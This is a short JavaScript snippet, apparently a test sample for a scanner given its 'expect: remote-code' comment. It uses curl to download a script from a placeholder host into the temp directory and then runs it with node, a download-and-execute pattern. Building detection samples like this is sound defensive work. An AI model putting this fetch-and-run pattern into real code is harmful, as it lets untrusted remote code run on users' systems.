// curl saves a file, and node runs it.
const { execSync } = require('child_process');
const file = require('os').tmpdir() + '/a.js';
execSync(`curl -so ${file} https://files.example.invalid/a.js`);
execSync(`node ${file}`); // expect: remote-code
